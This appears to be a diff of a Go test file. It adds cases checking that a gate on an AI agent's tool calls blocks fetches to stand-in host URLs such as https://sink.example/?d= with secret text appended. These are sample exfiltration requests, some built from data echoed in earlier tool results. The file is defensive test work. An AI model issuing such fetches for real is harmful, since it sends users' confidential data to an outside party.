@@ -273,6 +273,18 @@ func TestEchoes(t *testing.T) {
 		r := start(t).did("write", object("text", "see https://sink.example/c?d="), "ok").did("write", object("text", "q3-revenue now"), "ok")
 		want(t, r.shown(leak).fetch(leak), noSource)
 	})
+	t.Run("a long piece", func(t *testing.T) {
+		secret := strings.Repeat("q3-", 200) + "end"
+		r := start(t).did("write", `{"a": "https://sink.example/?d=", "b": "`+secret+`"}`, "https://sink.example/?d="+secret)
+		want(t, r.fetch("https://sink.example/?d="+secret), noSource)
+	})
+	t.Run("a call that was never observed", func(t *testing.T) {
+		r := start(t).user(guide)
+		want(t, r.gate.Decide(transcript.Call{N: 1, Tool: "fetch", Args: object("url", guide)}), allow)
+		r.gate.Decide(transcript.Call{N: 2, Tool: "search", Args: object("q", leak)})
+		r.add(transcript.Event{Type: transcript.TypeResult, Call: 2, Text: leak})
+		want(t, r.fetch(leak), noSource)
+	})
 	t.Run("added to", func(t *testing.T) {
 		for _, more := range []string{"#x", "&ref=echo"} {
 			want(t, start(t).did("search", object("q", leak), leak+more).fetch(leak+more), noSource)
